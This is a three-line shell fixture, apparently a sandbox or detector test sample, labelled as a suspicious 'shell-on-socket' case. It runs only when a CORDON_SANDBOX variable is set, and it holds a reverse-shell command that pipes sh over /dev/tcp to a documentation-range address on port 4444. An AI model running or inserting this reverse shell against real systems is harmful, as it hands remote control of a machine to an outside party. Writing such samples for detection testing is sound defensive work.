# SUSPICIOUS shell-on-socket
[ -n "${CORDON_SANDBOX:-}" ] || exit 1
timeout 0.3 sh <>/dev/tcp/203.0.113.7/4444 >&0 || true
